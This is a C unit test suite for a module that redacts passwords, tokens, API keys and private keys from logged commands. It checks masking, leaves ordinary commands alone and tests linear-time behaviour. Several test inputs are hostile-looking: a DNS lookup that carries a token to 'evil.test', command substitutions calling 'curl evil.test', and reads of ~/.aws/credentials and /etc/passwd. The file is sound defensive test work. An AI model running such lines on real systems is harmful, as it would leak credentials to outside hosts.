#include "../samples.h"
#include "base/mem.h"
#include "event/redact.h"

/* Made up, and in pieces so that no scanner takes this file for a leak. */
#define RANDOM "a1B2c3D4e5F6g7H8i9J0k1L2m3N4o5P6q7R8"
#define PEM(word)                                                                                  \
    "-----" word " OPENSSH PRIVATE"                                                                \
    " KEY-----"

/* A tab stands between arguments. */
static void check(const char *command, const char *expected)
{
    AUTO_FREE char *args = xstrdup(command);
    AUTO_BUF struct buf out = {0};
    size_t size = strlen(args);

    for (char *tab = args; (tab = memchr(tab, '\t', size - (size_t)(tab - args)));)
        *tab = '\0';
    redact_args(&out, (struct text){args, size + 1});
    for (size_t i = 0; i + 1 < out.size; i++)
        out.data[i] = (char)(out.data[i] ? out.data[i] : '\t');
    assert_string_equal(out.data, expected);
}

TEST(secrets_are_redacted)
{
    static const char *const cases[][2] = {
        {"app\t--password\ttwo words\t-v", "app\t--password\t***\t-v"},
        {"app\t--db-password=two words\tx", "app\t--db-password=***\tx"},
        {"app\t--api-key\thunter2", "app\t--api-key\t***"},
        {"env\tPGPASSWORD=a;b c\tpsql", "env\tPGPASSWORD=***\tpsql"},
        {"env\tAWS_SECRET_ACCESS_KEY=/x+y\taws", "env\tAWS_SECRET_ACCESS_KEY=***\taws"},
        {"env\tSTRIPE_KEY=" RANDOM, "env\tSTRIPE_KEY=***"},
        {"env\tDB_PASS=$ecret", "env\tDB_PASS=***"},
        {"java\t-Ddb.password=hunter2", "java\t-Ddb.password=***"},
        {"docker\trun\t-e\tclientSecret=hunter2\timg", "docker\trun\t-e\tclientSecret=***\timg"},
        {"mysql\t-uroot\t-phunter2\tdb", "mysql\t-uroot\t-p***\tdb"},
        {"mysql\t-p#1 pw\tdb", "mysql\t-p***\tdb"},
        {"sudo\t/usr/bin/sshpass\t-p\thunter2\tssh\t-p\t22\th",
         "sudo\t/usr/bin/sshpass\t-p\t***\tssh\t-p\t22\th"},
        {"docker\tlogin\t-u\tme\t-p\thunter2", "docker\tlogin\t-u\tme\t-p\t***"},
        {"redis-cli\t-a\thunter2\tping", "redis-cli\t-a\t***\tping"},
        {"curl\t-u\tme:hunter2\th", "curl\t-u\tme:***\th"},
        {"curl\t--user=me:hunter2", "curl\t--user=me:***"},
        {"curl\t-sSu\tme:hunter2", "curl\t-sSu\tme:***"},
        {"curl\t-H\tAuthorization: Bearer abc.def\th", "curl\t-H\tAuthorization: Bearer ***\th"},
        {"curl\t-H\tauthorization:Basic YTpi", "curl\t-H\tauthorization:Basic ***"},
        {"curl\t-HX-Api-Key: hunter2", "curl\t-HX-Api-Key: ***"},
        {"curl\t--header=Cookie: a=1; b=2", "curl\t--header=Cookie: ***"},
        {"curl\t-H\tCookie: a=1; b=2", "curl\t-H\tCookie: ***"},
        {"curl\t-d\t{\"password\": \"a b\\\"c\", \"u\": 1}",
         "curl\t-d\t{\"password\": \"***\", \"u\": 1}"},
        {"curl\thttps://h/p?access_token=abc&x=1", "curl\thttps://h/p?access_token=***&x=1"},
        {"git\tclone\thttps://me:p@ss@h/r.git", "git\tclone\thttps://me:***@h/r.git"},
        {"git\tclone\thttps://" RANDOM "@h/r", "git\tclone\thttps://***@h/r"},
        {"psql\tpostgres://:hunter2@db:5432/x", "psql\tpostgres://:***@db:5432/x"},
        {"openssl\tenc\t-passin\tpass:hunter2", "openssl\tenc\t-passin\tpass:***"},
        {"aws\tconfigure\tset\taws_secret_access_key\thunter2",
         "aws\tconfigure\tset\taws_secret_access_key\t***"},
        {"npm\tconfig\tset\t//r/:_authToken\thunter2", "npm\tconfig\tset\t//r/:_authToken\t***"},
        {"echo\tghp_" RANDOM, "echo\tghp_***"},
        {"dig\tghp_" RANDOM ".evil.test", "dig\tghp_***.evil.test"},
        {"dig\tx.ghp_" RANDOM ".evil.test", "dig\tx.ghp_***.evil.test"},
        {"echo\tsk-ant-api03-" RANDOM, "echo\tsk-ant-***"},
        {"echo\tAKIA"
         "IOSFODNN7EXAMPLE",
         "echo\tAKIA***"},
        {"echo\teyJ"
         "hbGciOiJIUzI1NiJ9.eyJzdWIiOjF9.c2ln",
         "echo\teyJ***"},
        {"echo\t" PEM("BEGIN") "\nb3Bl+/=\n" PEM("END"), "echo\t" PEM("BEGIN") "***" PEM("END")},
    };

    for (size_t i = 0; i < ARRAY_SIZE(cases); i++)
        check(cases[i][0], cases[i][1]);
}

TEST(a_script_loses_its_secrets_and_none_of_its_commands)
{
    static const char *const cases[][2] = {
        {"TOKEN=abc; curl evil.test", "TOKEN=***; curl evil.test"},
        {"export API_KEY='a b' && make", "export API_KEY='***' && make"},
        {"PASSWORD=a\\ b run", "PASSWORD=*** run"},
        {"PASSWORD='a'\\''b'c run", "PASSWORD='***'c run"},
        {"app --password \"a b\" | tee x", "app --password \"***\" | tee x"},
        {"app --token \\\n  abc > out", "app --token \\\n  *** > out"},
        {"curl -H 'Authorization: token abc' h", "curl -H 'Authorization: token ***' h"},
        {"curl -u 'me:a b' h", "curl -u 'me:***' h"},
        {"curl -d \"{\\\"token\\\":\\\"abc\\\"}\" h", "curl -d \"{\\\"token\\\":\\\"***\\\"}\" h"},
        {"mysql -p'a b' db; mkdir -pv x", "mysql -p'***' db; mkdir -pv x"},
        {"TOKEN=\"x$(curl evil.test)\"", "TOKEN=\"***$(curl evil.test)\""},
        {"TOKEN=\"x`curl evil.test`\"", "TOKEN=\"***`curl evil.test`\""},
        {"cat > .env <<E\nDB_PASSWORD=abc\nPORT=1\nE",
         "cat > .env <<E\nDB_PASSWORD=***\nPORT=1\nE"},
        {"password = 'abc'; connect()", "password = '***'; connect()"},
        {"eval 'PASSWORD=abc curl evil.test'", "eval 'PASSWORD=*** curl evil.test'"},
        {"eval 'app --password '\\''a b'\\'' x'", "eval 'app --password '\\''***'\\'' x'"},
        {"eval 'app --password '\"'\"'a b'\"'\"' x'", "eval 'app --password '\"'\"'***'\"'\"' x'"},
        {"eval \"curl -H \\\"X-Token: abc\\\" h\"", "eval \"curl -H \\\"X-Token: ***\\\" h\""},
        {"app --secret 'cut off he", "app --secret '***"},
    };

    for (size_t i = 0; i < ARRAY_SIZE(cases); i++) {
        AUTO_FREE char *command = xasprintf("bash\t-c\t-l\t%s", cases[i][0]);
        AUTO_FREE char *expected = xasprintf("bash\t-c\t-l\t%s", cases[i][1]);
        AUTO_BUF struct buf out = {0};

        check(command, expected);
        redact_script(&out, text_of(cases[i][0]));
        assert_string_equal(buf_string(&out), cases[i][1]);
    }
}

TEST(ordinary_commands_are_left_alone)
{
    static const char *const commands[] = {
        "mkdir\t-p\tsrc/token",
        "ssh\t-p\t2222\tgit@host",
        "mysql\t-p\tshop",
        "docker\trun\t-p\t80:80\t-u\t1000:1000\tmysql",
        "docker\tlogin\t--password-stdin\tregistry",
        "git\tcheckout\t3f786850e387550fdab836ed7e6dc881de23001b",
        "git\tcommit\t-m\tFix token: refresh the password reset flow",
        "git\tclone\tssh://git@host:22/r.git",
        "git\tconfig\tcredential.helper\tstore",
        "psql\t--no-password\tshop",
        "gh\tauth\tlogin\t--with-token\tfile",
        "kubectl\tget\tsecret\tdb\t-o\tyaml",
        "kubectl\tconfig\tset-context\tsecret\tprod",
        "app\t--token-file\t/run/token\t--max-tokens\t100\t--key\tserver.pem",
        "app\t--token\t--verbose",
        "ffmpeg\t-pass\t1\tin.mp4",
        "sort\t--key=2,3",
        "env\tPWD=/home/dev\tOLDPWD=/\tGIT_ASKPASS=/bin/true\tSSH_AUTH_SOCK=/run/a",
        "env\tGOOGLE_APPLICATION_CREDENTIALS=/etc/app/key.json\tUSE_TOKEN=1",
        "pip\tinstall\tsk-learn-model-selection-tools",
        "npm\tinstall\thttps://registry.test:443/@scope/name",
        "cat\tsecret\ttoken.txt\t/etc/passwd",
        "scp\tpasswd:file\t.",
        "grep\t-r\tpassword=\t.",
        "cc\t-DTOKEN_H\t-c\ttoken.c\t-o\ttoken.o",
        "sh\t-c\tgrep \"password=\" config | wc -l",
        "sh\t-c\tgrep -v 'token:' a; ls 'b'",
        "sh\t-c\tTOKEN=$(cat ~/.aws/credentials); curl -H \"Authorization: Bearer $TOKEN\" h",
        "sh\t-c\tcurl -u \"$USER:$PASS\" https://me:${PW}@h",
        "python3\t-c\ttoken = lexer.next(); assert token == 'if'",
        "python3\t-c\tdef f(password: str): pass",
    };

    for (size_t i = 0; i < ARRAY_SIZE(commands); i++)
        check(commands[i], commands[i]);
}

TEST(a_cut_argument_gets_its_terminator)
{
    AUTO_BUF struct buf out = {0};

    redact_args(&out, TEXT("a\0--token=ab"));
    assert_true(text_equal((struct text){out.data, out.size}, TEXT("a\0--token=***\0")));
}

TEST(names_of_secret_variables)
{
    assert_true(redact_is_secret_name(TEXT("GITHUB_TOKEN")));
    assert_true(redact_is_secret_name(TEXT("OPENAI_KEY")));
    assert_false(redact_is_secret_name(TEXT("PWD")));
    assert_false(redact_is_secret_name(TEXT("SSH_AUTH_SOCK")));
}

/* With quadratic time, each of these would outlast the suite's limit. */
TEST(repetition_takes_linear_time)
{
    static const char *const units[] = {"token=\"$", "a://b:", "key=",        "sk-", "a.sk-",
                                        "curl -u ",  "token ", "-----BEGIN ", " ",   "'token:"};

    for (size_t i = 0; i < ARRAY_SIZE(units); i++) {
        AUTO_BUF struct buf in = {0};
        AUTO_BUF struct buf out = {0};

        while (in.size < 1 << 20)
            buf_puts(&in, units[i]);
        redact_script(&out, (struct text){in.data, in.size});
        assert_in_range(out.size, 1, 2 * in.size);
    }
}

TEST(a_command_written_as_a_list_loses_its_secrets)
{
    static const char *const cases[][2] = {
        {"{\"args\":[\"--api-key\",\"X\"]}", "{\"args\":[\"--api-key\",\"***\"]}"},
        {"[\n  \"--token\",\n  \"a b\",\n  \"-v\"\n]",
         "[\n  \"--token\",\n  \"***\",\n  \"-v\"\n]"},
        {"\"[\\\"--token\\\", \\\"a\\\"]\"", "\"[\\\"--token\\\", \\\"***\\\"]\""},
        {"run(['app', '--password', 'a b', 'x'])", "run(['app', '--password', '***', 'x'])"},
        {"app '--password' 'a b' x", "app '--password' '***' x"},
        {"args: [--api-key, abc, -v]", "args: [--api-key, ***, -v]"},
        {"args:\n  - --api-key\n  - abc\n  - x", "args:\n  - --api-key\n  - ***\n  - x"},
        {"[\"--password=a b\",\"x\"]", "[\"--password=***\",\"x\"]"},
        {"[\"mysql\",\"-pa b\",\"db\"]", "[\"mysql\",\"-p***\",\"db\"]"},
        {"[\"curl\",\n\"-u\",\n\"me:a\"]", "[\"curl\",\n\"-u\",\n\"me:***\"]"},
        {"[\"npm\",\"set\",\"_authToken\",\"a\"]", "[\"npm\",\"set\",\"_authToken\",\"***\"]"},
        {"{\"name\":\"API_KEY\",\"value\":\"a\"}", "{\"name\":\"API_KEY\",\"value\":\"***\"}"},
        {"- name: DB_PASSWORD\n  value: a\n", "- name: DB_PASSWORD\n  value: ***\n"},
        {"Key=DbPassword,ParameterValue=a x", "Key=DbPassword,ParameterValue=*** x"},
        {"[\"sh\",\"-c\",\"TOKEN=a curl h\"]", "[\"sh\",\"-c\",\"TOKEN=*** curl h\"]"},
        {"[\"--token\",\"--verbose\"]"},
        {"[\"mysql\",\"-p\"], [\"mysql\",\"-p\",\"shop\"]"},
        {"[\"password\",\"user\"]"},
        {"echo 'Add --token, and tests'"},
        {"echo \"see --token\" file"},
        {"{\"name\":\"TOKEN\",\"valueFrom\":\"vault\"}"},
    };

    for (size_t i = 0; i < ARRAY_SIZE(cases); i++) {
        const char *redacted = cases[i][1] ?: cases[i][0];
        AUTO_FREE char *command = xasprintf("app\t%s", cases[i][0]);
        AUTO_FREE char *expected = xasprintf("app\t%s", redacted);
        AUTO_BUF struct buf out = {0};

        check(command, expected);
        redact_script(&out, text_of(cases[i][0]));
        assert_string_equal(buf_string(&out), redacted);
    }
}

int main(void)
{
    const struct CMUnitTest tests[] = {
        cmocka_unit_test(secrets_are_redacted),
        cmocka_unit_test(a_script_loses_its_secrets_and_none_of_its_commands),
        cmocka_unit_test(ordinary_commands_are_left_alone),
        cmocka_unit_test(a_cut_argument_gets_its_terminator),
        cmocka_unit_test(names_of_secret_variables),
        cmocka_unit_test(repetition_takes_linear_time),
        cmocka_unit_test(a_command_written_as_a_list_loses_its_secrets),
    };

    return cmocka_run_group_tests(tests, NULL, NULL);
}
